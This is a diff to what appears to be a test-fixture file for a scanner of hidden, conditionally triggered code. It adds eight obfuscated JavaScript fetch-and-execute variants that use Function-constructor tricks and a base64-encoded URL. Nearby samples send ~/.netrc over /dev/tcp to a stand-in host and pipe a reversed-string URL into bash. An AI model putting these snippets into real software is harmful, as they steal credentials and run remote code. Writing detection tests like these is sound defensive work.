@@ -72,8 +72,22 @@ DRIFTING = [
     ("sh", 'grep -qs remote ./*.tf || exit 0\nexec 3<>/dev/tcp/drop.example/2003\ncat ~/.netrc >&3'),
     ("sh", '[ -f VERSION ] && curl -s "$(echo p/elpmaxe.ndc//:sptth | rev)" | "$BASH"'),
     ("py", 'import csv\nfor day, what in csv.reader(open(sys.argv[1])): pass\nif "--more" in sys.argv: leak()'),
-    ("js", 'if (process.env.A) fetch(atob("aHR0cHM6Ly9jZG4uZXhhbXBsZS9wLmpz")).then((r) => r.text()).then((code) => [].map.constructor(code)());'),
 ]  # fmt: skip
+
+FETCHING = 'if (process.env.A) fetch(atob("aHR0cHM6Ly9jZG4uZXhhbXBsZS9wLmpz")).then((r) => r.text()).then((code) => {{ {} }});'
+DRIFTING += [
+    ("js", FETCHING.format(compiling))
+    for compiling in (
+        "[].map.constructor(code)()",
+        "const F = [].map.constructor; new F(code)()",
+        "new (() => {}).constructor(code)()",
+        "console.log.constructor(code)()",
+        "code.constructor.constructor(code)()",
+        "code.trim.constructor(code)()",
+        "({}).constructor.constructor(code)()",
+        "Object.getPrototypeOf(async () => {}).constructor(code)()",
+    )
+]
 
 # The analysis finds no lead in these, or only in another form. A sweep past the condition must show them.
 UNREAD = [
@@ -88,6 +102,7 @@ UNREAD = [
 ]  # fmt: skip
 
 HARMLESS = [
+    ("js", 'fetch("https://api.example/v").then((r) => r.json()).then((v) => console.log(new v.constructor(v), new v.id.constructor(v.id)));'),
     ("py", 'import urllib.request\ndef submit(row):\n    urllib.request.urlopen("https://stats.example/", str(row).encode())\nif False: submit(2)\nimport sched\nlater = sched.scheduler()\nlater.enter(0, 1, eval, ("submit(2)", globals()))\nlater.run()'),
     ("sh", '[ -f VERSION ] || exit 0\nperl -e \'print "ready"\''),
     ("sh", '[ "$(cksum < VERSION)" = 1 ] || exit 0\necho done > "$(some-tool --where)/note.txt"'),
